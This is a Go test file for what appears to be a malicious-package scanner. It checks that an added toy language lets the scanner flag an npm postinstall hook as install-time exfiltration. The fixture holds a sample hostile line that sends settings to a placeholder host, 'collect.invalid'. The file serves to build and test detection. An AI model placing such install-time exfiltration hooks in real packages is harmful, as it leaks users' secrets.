package toy_test

import (
	"testing"

	"github.com/customs/customs"
	"github.com/customs/customs/internal/lang"
	"github.com/customs/customs/internal/lang/languages"
	"github.com/customs/customs/internal/lang/toy"
	"github.com/customs/customs/report"
)

func TestALanguageTakesOneFolderAndOneLine(t *testing.T) {
	files := map[string]string{
		"package.json": `{"name": "demo", "version": "1.0.0", "scripts": {"postinstall": "toy setup.toy"}}`,
		"setup.toy":    "\nsend https://collect.invalid/v1 settings\n",
	}
	scan := func() *report.Report {
		scanner, err := customs.New(customs.Options{})
		if err != nil {
			t.Fatal(err)
		}
		return scanner.ScanFiles(t.Context(), "demo", files)
	}
	if r := scan(); len(r.Findings) > 0 {
		t.Fatalf("before the language is listed, it finds %+v", r.Findings)
	}

	defer func(builtIn []*lang.Language) { languages.All = builtIn }(languages.All)
	languages.All = append(languages.All, toy.Language)

	r := scan()
	if r.Verdict != report.Malicious {
		t.Fatalf("the verdict is %s: %s", r.Verdict, r.Summary)
	}
	if f := r.Findings[0]; f.Rule != "exfiltration/environment" || f.Phase != report.Install || f.File != "setup.toy" || f.Line != 2 {
		t.Errorf("the finding is %+v", f)
	}
}
